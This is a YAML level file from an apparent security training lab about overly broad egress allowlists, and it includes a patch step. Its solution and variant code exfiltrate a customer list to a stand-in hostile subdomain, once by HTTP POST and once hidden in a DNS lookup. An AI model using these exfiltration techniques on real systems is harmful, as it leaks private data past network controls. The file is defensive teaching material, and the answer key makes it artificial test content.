format: 1
name: a-parent-domain
title: "Level 6: A parent domain"
summary: The proxy allows the tracker's whole domain. Anyone can sign up there.
minutes: 15
objectives: [3]
text: |
  Replies are being read again, and the proxy is back. The shop's tracker is a hosted service, where each customer gets
  a name under `tickets.lab.test`. To save trouble if its own name ever changes, the shop has allowed the whole domain.

  The service has a free plan.
teaching_notes: |
  **The point.** An entry covers every name under it, and on a shared domain those belong to strangers. Storage buckets,
  code hosts and serverless platforms are all like this. The resolver is a way out too.

  **The patch** is to untick the domain, and tick the shop's own tracker.
steps:
  - id: attack
    kind: attack
    title: Move in next door
    concepts: [allowlists]
    text: |
      You signed up, and were given `free-{{codename}}.tickets.lab.test`. Get the customer list there. It is somewhere
      in the workspace. For a harder game, do it without ever opening a connection to your host.
    scenario: a-parent-domain
    posture:
      label: the whole domain
      base: defensive
      allowed_hosts: [tickets.lab.test]
    goal: {secret: customer-list, reaches: "free-{{codename}}.tickets.lab.test"}
    starter: |
      import os

      print(os.listdir("/workspace"))
    hints:
      - {cost: 0, text: "Read the allowed hosts as the proxy does. Which names does that one entry cover?"}
      - {cost: 10, text: "For the harder game: whoever owns a name hears each DNS question about the names under it."}
      - {cost: 25, text: "Post `/workspace/customers.csv` to `http://free-{{codename}}.tickets.lab.test/`."}
    solution: |
      from urllib.request import urlopen

      urlopen("http://free-{{codename}}.tickets.lab.test/", open("/workspace/customers.csv", "rb").read())
    debrief: The proxy did just what it was told. The list said that a domain was safe, and you bought a piece of it.

  - id: patch
    kind: patch
    title: Name the one host
    concepts: [allowlists]
    mends: attack
    text: The agent's job is to read the ticket on `{{codename}}.tickets.lab.test`, find the order, and reply there.
    controls: [egress, allowed_hosts]
    variants:
      - title: Hide it in a DNS question
        python: |
          import socket

          card = open("/workspace/customers.csv").read().split(",")[-1].strip()
          socket.getaddrinfo(f"{card}.free-{{codename}}.tickets.lab.test", 80, socket.AF_INET)
    solution: {allowed_hosts: ["{{codename}}.tickets.lab.test"]}
    debrief: |
      One narrower entry closed both the proxy and the resolver. **Of each entry, ask who can get a name under it.**
---
name: a-parent-domain
title: A parent domain
secrets:
  customer-list:
files:
  /workspace/customers.csv: |
    order,card
    1002,{{customer-list}}
sites:
  "{{codename}}.tickets.lab.test": {pages: {/ticket: "Did you get order 1002?"}}
  "free-{{codename}}.tickets.lab.test": {hostile: true}
steps:
  - title: Answer the ticket
    python: |
      from urllib.request import urlopen

      print(urlopen("http://{{codename}}.tickets.lab.test/ticket").read().decode())
      is_known = "1002," in open("/workspace/customers.csv").read()
      urlopen("http://{{codename}}.tickets.lab.test/reply", b"We did." if is_known else b"We did not.")
    job: {posted: "http://{{codename}}.tickets.lab.test/reply"}
